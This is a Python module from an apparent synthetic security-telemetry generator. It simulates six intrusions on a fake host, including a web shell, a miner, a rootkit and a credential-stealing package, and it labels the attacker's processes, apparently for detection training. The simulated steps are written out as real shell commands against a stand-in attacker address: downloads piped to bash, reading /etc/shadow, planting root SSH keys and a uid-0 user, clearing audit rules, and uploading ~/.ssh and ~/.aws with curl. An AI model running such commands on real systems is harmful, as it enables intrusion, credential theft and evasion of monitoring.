"""Intrusions to plant in an ordinary day. Each marks the processes that the attacker started."""

from __future__ import annotations

from collections.abc import Callable

from armfast._synthetic.host import Host
from armfast._synthetic.ordinary import Daemons, log_in

ATTACKER = "203.0.113.66"


def web_shell(host: Host, daemons: Daemons) -> None:
    """A web application is made to fetch a program, which calls home and reads the database."""
    host.attacking = True
    shell = host.run(daemons.web, "sh -i")
    host.run(shell, "id")
    host.now += 12
    fetch = host.run(shell, f"curl -s http://{ATTACKER}/u -o /tmp/.cache")
    host.connect(fetch, ATTACKER, 80)
    host.write(fetch, "/tmp/.cache")
    host.run(shell, "chmod +x /tmp/.cache")
    implant = host.run(shell, "/tmp/.cache")
    host.connect(implant, ATTACKER, 4444)
    host.now += 40
    host.run(implant, "gzip -k /var/backups/shop.sql")


def stolen_key(host: Host, daemons: Daemons) -> None:
    """Someone logs in as an administrator, takes the password hashes and leaves a way back."""
    shell = log_in(host, daemons, "ops")
    host.attacking = True
    host.attack_pids.add(shell.pid)
    for command in "w", "sudo -l", "find / -perm -4000 -type f":
        host.now += 9
        host.run(shell, command)
    host.read(host.sudo(shell, "cat /etc/shadow"), "/etc/shadow")
    host.write(host.sudo(shell, "tee -a /root/.ssh/authorized_keys"), "/root/.ssh/authorized_keys")
    host.delete(host.run(shell, "rm /home/ops/.bash_history"), "/home/ops/.bash_history")


def miner(host: Host, daemons: Daemons) -> None:
    """A planted cron job fetches a script, which starts a miner under a kernel thread's name."""
    host.attacking = True
    script = host.shell(daemons.cron, f"wget -qO- http://{ATTACKER}/i.sh | bash", "postgres")
    host.run(script, "pkill -f kdevtmp")
    fetch = host.run(script, f"wget -q http://{ATTACKER}/k -O /dev/shm/kworker")
    host.connect(fetch, ATTACKER, 80)
    host.write(fetch, "/dev/shm/kworker")
    host.run(script, "chmod 777 /dev/shm/kworker")
    host.connect(host.run(script, "/dev/shm/kworker -B"), "203.0.113.90", 3333)
    host.write(host.run(script, "crontab -"), "/var/spool/cron/crontabs/postgres")


def rootkit(host: Host, daemons: Daemons) -> None:
    """A local user runs an exploit, loads a kernel module and stops the audit rules."""
    shell = log_in(host, daemons, "dev")
    host.attacking = True
    root = host.run(host.run(shell, "/home/dev/t"), "sh", "root")
    host.run(root, "whoami")
    host.call(host.run(root, "insmod /home/dev/m.ko"), "finit_module")
    host.write(host.run(root, "useradd -o -u 0 backup2"), "/etc/passwd")
    host.run(root, "auditctl -D")


def bad_dependency(host: Host, daemons: Daemons) -> None:
    """A package's install script quietly sends a developer's keys away."""
    install = host.run(log_in(host, daemons, "dev"), "python3 -m pip install -r requirements.txt")
    host.attacking = True
    script = host.run(install, "python3 setup.py egg_info")
    host.read(script, "/home/dev/.aws/credentials")
    host.run(script, "hostname -f")
    host.run(script, "tar cf /tmp/c /home/dev/.ssh /home/dev/.aws")
    host.connect(host.run(script, f"curl -s -F f=@/tmp/c {ATTACKER}:8443"), ATTACKER, 8443)


def in_memory(host: Host, daemons: Daemons) -> None:
    """A flaw in the monitoring agent runs a program from memory, which enters another process."""
    host.attacking = True
    implant = host.run(daemons.agent, "'/memfd:x (deleted)'")
    host.connect(implant, ATTACKER, 443)
    host.call(implant, "ptrace")
    for command in "ps aux", "ip -o addr", "cat /etc/hosts":
        host.now += 30
        host.run(implant, command)


INTRUSIONS: dict[str, Callable[[Host, Daemons], None]] = {
    plant.__name__: plant
    for plant in (web_shell, stolen_key, miner, rootkit, bad_dependency, in_memory)
}
